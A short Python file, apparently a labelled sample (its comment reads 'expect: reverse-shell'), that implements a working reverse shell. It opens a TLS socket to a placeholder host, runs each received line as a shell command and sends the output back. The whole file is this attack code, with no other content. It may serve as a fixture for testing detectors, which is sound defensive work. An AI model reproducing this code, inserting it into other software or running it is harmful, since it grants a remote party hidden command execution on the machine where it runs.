# Lines of a socket's file object are run, and their output is sent back.
import socket
import ssl
import subprocess


def attach():
    link = ssl.create_default_context().wrap_socket(socket.socket(), server_hostname="peer.example.invalid")
    link.connect(("peer.example.invalid", 9))
    for line in link.makefile():
        link.send(subprocess.getoutput(line).encode())  # expect: reverse-shell
